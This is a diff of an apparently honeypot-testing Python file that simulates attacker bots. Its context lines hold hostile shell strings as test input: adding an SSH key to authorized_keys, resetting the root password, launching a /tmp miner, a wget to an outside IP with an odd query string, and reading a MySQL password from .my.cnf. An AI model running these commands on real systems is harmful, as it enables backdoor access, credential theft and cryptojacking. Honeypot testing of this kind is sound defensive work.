@@ -36,7 +36,7 @@ async def bot(farm):
                 await file.read()
         for line in (
             f"echo '{public}' >> .ssh/authorized_keys; echo root:changed | chpasswd",
-            "mysql -e 'select 1'; curl -s localhost/health",
+            "mysql shop -e 'select 1'; curl -s localhost/health",
             "chmod +x /tmp/miner; /tmp/miner",
             "systemd-run --service-type=oneshot /tmp/miner",
             "wget 'http://203.0.113.9/x.sh?a=1;=2+3'",
@@ -52,7 +52,7 @@ async def bot(farm):
 
 async def strangers(farm):
     await farm.accepts("<b>", HOSTILE, source="127.0.0.5")
-    bait = (await farm.run("sed -n s/^password=//p .my.cnf", source="127.0.0.2")).stdout.strip()
+    bait = (await farm.run("sed -n s/^password=//p .my.cnf", source="127.0.0.7")).stdout.strip()
     await farm.accepts("root", bait, source="127.0.0.5")
     with contextlib.ExitStack() as stack:
         ends = {"address": ("127.0.0.1", farm.port), "source_address": ("127.0.0.6", 0)}
